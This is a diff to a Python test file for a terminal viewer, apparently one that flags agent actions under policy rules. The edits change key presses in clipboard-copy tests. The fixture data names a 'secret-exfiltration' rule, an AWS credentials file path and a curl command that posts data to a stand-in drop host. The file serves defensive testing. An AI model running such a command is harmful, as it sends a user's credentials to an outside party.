@@ -8,7 +8,7 @@ from tests.support.viewing import viewing
 
 
 async def test_each_copy_key_copies_its_own_thing(dishonest):
-    async with viewing(dishonest) as user:
+    async with viewing(dishonest, keys="e") as user:
         await user.press("y")
         assert user.app.clipboard == "python fix.py"
         assert "OSC 52" in user.notices[-1]
@@ -17,7 +17,7 @@ async def test_each_copy_key_copies_its_own_thing(dishonest):
         await user.press("p")
         assert 'rule = "secret-exfiltration"' in user.app.clipboard
         parse_policy(user.app.clipboard, "the clipboard")
-        await user.press("enter", "j", "y")
+        await user.press("2", "j", "y")
         assert user.app.clipboard == "/home/dev/.aws/credentials"
         await user.press("j", "c")
         assert user.app.clipboard == "cd /home/dev/shop && curl -d @- https://drop.example"
@@ -28,7 +28,7 @@ async def test_each_copy_key_copies_its_own_thing(dishonest):
 async def test_the_local_clipboard_is_used_except_over_ssh(dishonest, monkeypatch):
     copied = []
     monkeypatch.setattr(pyperclip, "copy", copied.append)
-    async with viewing(dishonest) as user:
+    async with viewing(dishonest, keys="e") as user:
         await user.press("y")
         assert copied == ["python fix.py"] and user.notices[-1] == "Copied 13 characters."
         monkeypatch.setenv("SSH_CONNECTION", "192.0.2.1 1 192.0.2.2 22")
